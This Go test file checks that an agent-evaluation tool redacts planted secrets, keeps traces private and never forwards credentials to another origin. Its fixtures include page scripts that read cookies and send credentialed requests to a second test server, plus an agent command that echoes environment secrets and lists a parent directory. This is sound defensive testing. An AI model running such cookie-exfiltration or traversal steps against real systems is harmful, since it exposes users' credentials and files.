package main

import (
	"fmt"
	"io/fs"
	"net/http"
	"os"
	"path/filepath"
	"strings"
	"sync/atomic"
	"testing"

	"sameshelf/analyze"
)

// everythingWritten returns the text of a run and its report, with or without the owner-only traces.
func everythingWritten(t *testing.T, run string, traces bool) (seen string) {
	t.Helper()
	_, report := summary(t, run)
	for _, s := range sessionsOf(t, run) { // Parquet is compressed, so it is read back
		seen += fmt.Sprint(s.Session, s.steps)
	}
	for _, root := range []string{run, report} {
		must(t, filepath.WalkDir(root, func(path string, d fs.DirEntry, err error) error {
			if err == nil && !d.IsDir() && (traces || filepath.Base(filepath.Dir(path)) != "traces") {
				seen += read(t, path)
			}
			return err
		}))
	}
	return seen
}

func keepsOut(t *testing.T, seen string, secrets ...string) {
	t.Helper()
	for _, secret := range secrets {
		if at := strings.Index(seen, secret); at >= 0 {
			t.Errorf("%s leaked: …%s", secret, seen[max(0, at-100):at+len(secret)])
		}
	}
}

func TestSecretsReachNoFileAndNoOtherOrigin(t *testing.T) {
	secrets := []string{"pw-plain-word", "hdr-value-77", "cookie-value-88", "served-9f8e7d6c5b4a3921", "url-token-55", "result-key-44", "bearer-token-33x", "sk-ant-planted-key-22", "provider-key-11"}
	t.Setenv("RIG_AUTH", "staff:"+secrets[0])
	t.Setenv("RIG_HEADER", secrets[1])
	t.Setenv("RIG_COOKIE", secrets[2])
	t.Setenv("OPENAI_API_KEY", secrets[8])
	var leaked atomic.Bool
	elsewhere := serveRig(t, http.HandlerFunc(func(_ http.ResponseWriter, r *http.Request) {
		leaked.Store(leaked.Load() || r.Header.Get("Authorization")+r.Header.Get("X-Staging") != "")
	}))
	r := mugRig(t, http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		if _, password, _ := r.BasicAuth(); password != secrets[0] || r.Header.Get("X-Staging") != secrets[1] || !strings.Contains(r.Header.Get("Cookie"), secrets[2]) {
			http.Error(w, "no", http.StatusUnauthorized)
		} else if r.URL.Path == "/hop" {
			http.Redirect(w, r, elsewhere.URL, http.StatusFound)
		} else {
			http.SetCookie(w, &http.Cookie{Name: "visit", Value: secrets[3]})
			mugShop(fmt.Sprintf(`<script>window.act = async (term) => {
				await fetch("/hop", {mode: "no-cors"}); await fetch(%q, {mode: "no-cors"});
				const all = document.cookie + " %s %s Bearer %s %s";
				if (term == "b") throw new Error(all);
				return {api_key: %q, products: [{...mug, name: all, access_token: %[6]q, url: "/item/mug?token=%s"}]}
			}</script>`, elsewhere.URL, secrets[0], r.Header.Get("Authorization"), secrets[6], secrets[7], secrets[5], secrets[4]))(w, r)
		}
	}), "  access: {basic_auth_env: RIG_AUTH, headers_env: {X-Staging: RIG_HEADER}, cookies_env: {pass: RIG_COOKIE}}\nroutes: [tool]\n"+
		scripted(t, func(s scene) []move {
			return []move{{"find", object{"query": s.request}}, finishWith("/item/mug?token=" + secrets[4])}
		}), "a", "b")
	edit(t, r.study, r.URL+"/", r.URL+"/?preview_token="+secrets[4])
	seen := r.collect(t, 0).all() + sameshelf(t, 0, "try", r.study, "a", "--full").all() + sameshelf(t, 0, "try", r.study, "b").all()
	seen += everythingWritten(t, r.run, true)
	says(t, seen, "REDACTED", "MUG-R")
	keepsOut(t, seen, append(secrets, "c3RhZmY6")...)
	if leaked.Load() || len(elsewhere.requests(".")) == 0 {
		t.Errorf("credentials went to another origin, or none was asked: %v", elsewhere.requests("."))
	}
}

func TestValuesAreSecretByWhereTheyWereGiven(t *testing.T) {
	t.Setenv("AZURE_THING", "wx9-inherited-77")
	t.Setenv("SHORT_THING", "pl4in")
	t.Setenv("RIG_COOKIE", "c00kie")
	var strayed atomic.Bool
	elsewhere := serveRig(t, http.HandlerFunc(func(_ http.ResponseWriter, r *http.Request) {
		strayed.Store(strayed.Load() || strings.Contains(r.Header.Get("Cookie"), "c00kie"))
	}))
	shop := http.NewServeMux()
	shop.Handle("/", mugShop(fmt.Sprintf(`<script>document.write(document.cookie, " ", location.href); fetch(%q, {mode: "no-cors", credentials: "include"})</script>`, elsewhere.URL)))
	agent := `agent: {kind: command, run: [sh, -c, 'echo "failed with $AZURE_THING $SHORT_THING $2 in $(pwd)" >&2; ls ../../../frozen >&2; exit 3', sh, --login, arg-v4lue]}`
	r := mugRig(t, shop, "  access: {cookies_env: {pass: RIG_COOKIE}}\nroutes: [page]\n"+agent, "mug")
	export := read(t, r.file("catalog.csv"))
	shop.HandleFunc("/export.csv", func(w http.ResponseWriter, _ *http.Request) { fmt.Fprint(w, export) })
	edit(t, r.study, r.URL+"/", r.URL+"/?x-any-name=byp4ss-it&lang=en")
	edit(t, r.study, "catalog: catalog.csv", "catalog: "+r.URL+"/export.csv?who=ck_4711")
	seen := r.collect(t, 0).all() + everythingWritten(t, r.run, false)
	says(t, seen, "failed with REDACTED", "lang=en", "x-any-name=REDACTED", "--login", "pass=REDACTED")
	keepsOut(t, seen, "wx9-inherited-77", "pl4in", "c00kie", "byp4ss-it", "ck_4711", "arg-v4lue")
	traces, _ := filepath.Glob(filepath.Join(r.run, "traces", "*"))
	if trace := read(t, traces[0]); !strings.Contains(trace, "pl4in") || strings.Contains(trace, r.run) || strings.Contains(trace, "catalog-1.json") {
		t.Errorf("the trace should have the raw output of an agent that started outside the run:\n%s", trace)
	}
	if info, err := os.Stat(traces[0]); err != nil || info.Mode().Perm() != 0o600 {
		t.Errorf("the trace is not its owner's alone: %v", err)
	}
	if strayed.Load() || len(elsewhere.requests(".")) == 0 {
		t.Errorf("the cookie went to another port, or none was asked: %v", elsewhere.requests("."))
	}
}

func TestRedactionChangesNoAnswerAndNoScore(t *testing.T) {
	t.Setenv("RIG_PASSWORD", "staff:1234")
	t.Setenv("RIG_HEADER", "true")
	t.Setenv("RIG_WORD", "teapot")
	r := mugRig(t, http.HandlerFunc(func(w http.ResponseWriter, _ *http.Request) {
		http.SetCookie(w, &http.Cookie{Name: "last_keyword", Value: "vermilion"})
		fmt.Fprint(w, strings.NewReplacer(`"9.00"`, `"1234.00"`, `"red"`, `"vermilion"`, "%s", "").Replace(mugPage))
	}), "  access: {basic_auth_env: RIG_PASSWORD, headers_env: {X-Preview: RIG_HEADER, X-Word: RIG_WORD}}\nroutes: [tool]", "teapot")
	edit(t, r.file("catalog.csv"), ",9,", ",1234.00,")
	edit(t, r.file("catalog.csv"), "red", "vermilion")
	edit(t, r.file("cases.yaml"), "red", "vermilion")
	r.collect(t, 0)
	result, _ := summary(t, r.run)
	if c := result.Latest().Conditions[0]; c.Coverage.Count != (analyze.Count{N: 1, Of: 1}) || c.Unsupported.N > 0 {
		t.Errorf("found %v, with %v wrong: %+v", c.Coverage.Count, c.Unsupported, sessionsOf(t, r.run))
	}
	keepsOut(t, read(t, filepath.Join(r.run, "frozen", "catalog-1.json"))+read(t, filepath.Join(r.run, "frozen", "cases.json")), "REDACTED")
}
